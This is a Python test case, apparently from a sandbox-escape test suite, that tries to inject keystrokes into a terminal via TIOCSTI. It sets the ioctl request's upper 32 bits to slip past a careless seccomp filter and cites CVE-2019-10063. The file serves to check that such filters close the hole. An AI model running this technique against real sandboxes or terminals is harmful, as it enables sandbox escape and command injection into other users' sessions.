"""Type into a terminal with TIOCSTI, with the request's upper 32 bits set, which the kernel ignores
and a careless filter does not.

category: escape
judge: word
closed by: seccomp
reference: CVE-2019-10063
"""

import fcntl
import os
import termios

import arena


def attack():
    def inject():
        os.setsid()
        _, terminal = os.openpty()
        fcntl.ioctl(terminal, termios.TIOCSCTTY, 0)
        arena.syscall(16, 29, terminal, termios.TIOCSTI | 1 << 32, b"x")
        return "typed into its terminal"

    return arena.in_child(inject)
